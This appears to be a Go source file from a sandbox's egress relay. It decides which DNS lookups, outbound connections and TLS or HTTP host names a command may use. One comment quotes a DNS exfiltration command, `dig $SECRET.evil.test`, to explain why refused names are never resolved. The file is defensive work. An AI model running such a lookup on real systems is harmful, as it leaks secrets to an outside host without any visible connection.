package relay

import (
	"context"
	"errors"
	"net/netip"
	"strconv"
	"time"

	"lena-exec/internal/egress"
	"lena-exec/internal/sandbox/rawsock"
	"lena-exec/rules"
)

// A host is decided here and nowhere else: when its name is looked up, when its
// address is dialled, and when its name turns up inside a connection. Each
// function returns the refusal, or nil, and leaves the reporting to its caller.

// decideLookup says whether a name may be sent to a DNS server. A refused name
// must not be: `dig $SECRET.evil.test` leaks without any connection.
func (r *Relay) decideLookup(untrustedName string) *rules.Finding {
	name, valid := egress.CanonicalName(untrustedName)
	if !valid {
		name = strconv.QuoteToASCII(untrustedName)
		return Refusal("resolve", name, name+" "+egress.ErrUnlisted.Error(), "look up a well-formed host name")
	}
	if _, why := r.policy().Lookup(name); why != nil {
		return r.refusedLookup(name, why)
	}
	return nil
}

// isSpelledOut reports whether the user listed this very name. One that only a
// wildcard covers is partly the command's own text.
func (r *Relay) isSpelledOut(name string) bool {
	exact, _ := r.policy().Lookup(name)
	return exact
}

// Decide judges a connection to dest, which must be canonical. It never waits.
func (r *Relay) Decide(dest netip.AddrPort, scope uint32) (Target, *rules.Finding) {
	if dest == nameserver() {
		return Target{isNameserver: true}, nil // nothing is dialled: the relay answers, and judges each name
	}
	t, why := r.findTarget(dest.Addr(), dest.Port())
	if why != nil {
		return Target{}, r.refusedConnection(t, why)
	}
	t.scope = scope
	return t, nil
}

// findTarget looks for the entry that allows an address. A command connects by
// address, so that is an entry for a name that led to it, or one for the address
// itself. If there is none, the target returned is the one that explains it best.
func (r *Relay) findTarget(ip netip.Addr, port uint16) (Target, error) {
	if name, madeUp := r.names.madeUpFor(ip); madeUp {
		return Target{name: name, port: port}, r.policy().Connect(name, netip.Addr{}, port)
	}
	lookedUp := r.names.leadingTo(ip)
	best, bestWhy := Target{ip: ip, port: port}, r.policy().Connect("", ip, port)
	addressAllowed := bestWhy == nil
	// The hosts file gives 127.0.0.1 many names, so its first says little.
	firstNameIsLikely := len(lookedUp) > 0 || ip != rawsock.Loopback(rawsock.FamilyOf(ip))
	for i, name := range append(lookedUp, r.hostsFile()[ip]...) {
		t, why := Target{name: name, ip: ip, port: port}, r.policy().Connect(name, ip, port)
		wasLookedUp := i < len(lookedUp)
		if why == nil && (wasLookedUp || !addressAllowed) {
			return t, nil
		}
		saysMore := errors.Is(bestWhy, egress.ErrUnlisted) && !errors.Is(why, egress.ErrUnlisted)
		isLikely := i == 0 && firstNameIsLikely
		if !addressAllowed && (saysMore || isLikely) {
			best, bestWhy = t, why
		}
	}
	return best, bestWhy
}

// decideResolved judges the address that a target's name led to after Decide,
// which saw only the name.
func (r *Relay) decideResolved(t Target, ip netip.Addr) *rules.Finding {
	t.ip = ip
	if why := r.policy().Connect(t.name, t.ip, t.port); why != nil {
		return r.refusedConnection(t, why)
	}
	return nil
}

// decideProxied refuses a name that only a wildcard allows, if this machine can
// see that it leads somewhere private. Behind a proxy it often cannot resolve
// at all, and then where the name leads is for the proxy to police.
func (r *Relay) decideProxied(ctx context.Context, t Target) *rules.Finding {
	if r.isSpelledOut(t.name) || t.ip.IsValid() {
		return nil
	}
	ctx, cancel := context.WithTimeout(ctx, time.Second)
	defer cancel()
	ips, _ := r.resolve(ctx, t.name)
	for _, ip := range ips {
		if refusal := r.decideResolved(t, ip); refusal != nil {
			return refusal
		}
	}
	return nil
}

// decideCarried judges a TLS server name or an HTTP Host that is sent to t.
func (r *Relay) decideCarried(t Target, kind, untrustedName string) *rules.Finding {
	if why := r.policy().Carried(untrustedName, t.ip, t.port); why != nil {
		return r.refusedCarried(t, kind, untrustedName, why)
	}
	return nil
}
